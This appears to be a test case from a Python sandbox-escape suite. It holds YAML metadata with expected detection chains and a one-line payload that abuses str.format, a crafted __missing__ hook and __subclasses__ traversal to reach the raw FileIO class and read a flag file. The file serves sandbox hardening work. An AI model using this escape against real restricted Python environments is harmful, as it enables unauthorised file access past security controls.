# ---
# title: Have a format string make the call
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# An index in a field calls a mapping's __missing__, which here is the raw file class.
(lambda root: "{0[/opt/app-root/flag.txt].name}".format({}.__class__.__class__("Opener", ({}.__class__,), {"__missing__": [c for c in root.__subclasses__() if c.__name__ == "FileFinder"][0].find_spec.__globals__["_io"].FileIO})()))(().__class__.__base__)
